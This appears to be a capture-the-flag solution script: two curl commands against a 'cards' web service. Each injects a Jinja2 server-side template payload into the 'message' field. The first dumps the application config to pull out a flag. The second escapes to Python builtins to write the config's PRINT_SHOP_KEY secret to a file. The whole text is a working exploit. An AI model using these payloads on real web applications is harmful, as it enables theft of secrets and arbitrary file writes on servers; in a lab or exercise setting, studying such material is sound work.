curl -sL -d recipient=x --data-urlencode 'message={{ config }}' http://cards:8000/cards |
    grep -o 'FLAG{[0-9a-f]*}' > answer.txt
curl -sL -d recipient=x http://cards:8000/cards --data-urlencode \
    'message={{ lipsum.__globals__.__builtins__.open("key.txt", "wb", 0).write(config.PRINT_SHOP_KEY.encode()) }}'
